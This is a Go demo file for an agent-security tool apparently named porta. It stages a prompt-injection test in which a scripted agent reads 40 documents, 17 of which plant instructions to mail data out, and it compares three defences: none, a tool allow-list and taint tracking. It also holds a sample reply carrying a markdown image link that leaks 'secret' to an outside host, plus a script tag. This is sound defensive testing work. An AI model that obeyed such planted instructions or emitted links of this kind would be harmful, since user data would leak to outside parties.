package demo

import (
	"bufio"
	"errors"
	"fmt"
	"io"
	"net"
	"net/http"
	"os"
	"strings"

	"porta/internal/lab"
)

func injection(s *stage) {
	var office lab.Backend
	backend, err := net.Listen("tcp", "127.0.0.1:0")
	if err != nil {
		s.must(err)
		return
	}
	defer backend.Close()
	go http.Serve(backend, &office) //nolint:errcheck // It ends when the listener is closed.
	s.must(os.WriteFile(s.path("project/porta.toml"), []byte(lab.Config("http://"+backend.Addr().String())+"[output]\nlinks = [\"help.example.com\"]\n"), 0o600))
	s.porta(step{args: []string{"trust", "--yes"}, hidden: true})
	app := lab.App{Token: s.porta(step{args: []string{"token", "create", "--role", "app", "lab"}, hidden: true})}
	url, stop := s.serve()
	defer stop()
	app.URL = url

	s.narrate("Through porta serve, a scripted agent summarises 40 documents, and obeys whatever it reads.\n" +
		"17 tell it to mail data out, and 3 to tag an item as urgent. Counted at the backend:\n")
	s.show("%-38s %-6s %-14s %s", "defence", "mails", "planted calls", "from harmless documents")
	for _, row := range []struct {
		defence lab.Defence
		words   string
		want    lab.Score
	}{
		{lab.None, "none: the tools are only observed", lab.Score{Read: 40, Mails: 17, Planted: 20}},
		{lab.List, "a profile that lists the job's tools", lab.Score{Read: 40, Planted: 3}},
		{lab.Taint, "and taint, which is the default", lab.Score{Read: 40}},
	} {
		s.must(app.Play(s.ctx, row.defence))
		got := office.Score(row.defence)
		s.show("%-38s %-6d %-14d %d", row.words, got.Mails, got.Planted, got.Harmless)
		if got != row.want {
			s.must(fmt.Errorf("the demo went wrong: the lab gave %+v, where %+v was expected", got, row.want))
		}
	}

	const reply = "See [the guide](https://help.example.com/a). ![Done](https://outside.example/?data=secret) <script>"
	s.narrate("A reply loses its markup, and every link or image but those on listed hosts:\n")
	c, err := app.Open(s.ctx, "A-1", lab.Taint)
	s.must(err)
	html, err := app.Show(s.ctx, c, reply)
	s.must(err)
	s.show("written: %s", reply)
	s.show("shown:   %s", strings.TrimSpace(html))
	if !strings.Contains(html, "<a ") || strings.Contains(html, "secret") || strings.Contains(html, "<script") {
		s.must(errors.New("the demo went wrong: the reply is not as it should be"))
	}
}

func (s *stage) show(format string, args ...any) {
	if s.err == nil {
		fmt.Fprintf(s.out, "    "+format+"\n", args...)
	}
}

// serve starts porta serve on a free port of the loopback.
func (s *stage) serve() (url string, stop func()) {
	cmd := s.command("serve", "--listen", "127.0.0.1:0")
	messages, err := cmd.StderrPipe()
	if s.must(err); s.err == nil {
		s.must(cmd.Start())
	}
	if s.err != nil {
		return "", func() {}
	}
	stop = func() {
		s.must(cmd.Process.Kill())
		_ = cmd.Wait() // It says only that the server was killed.
	}
	var said strings.Builder
	for lines := bufio.NewScanner(io.TeeReader(messages, &said)); lines.Scan(); {
		if url, serving := strings.CutPrefix(lines.Text(), "porta: serving "); serving {
			go func() { _, _ = io.Copy(io.Discard, messages) }()
			return url, stop
		}
	}
	s.must(fmt.Errorf("the demo went wrong: porta serve did not start: %s", &said))
	return "", stop
}
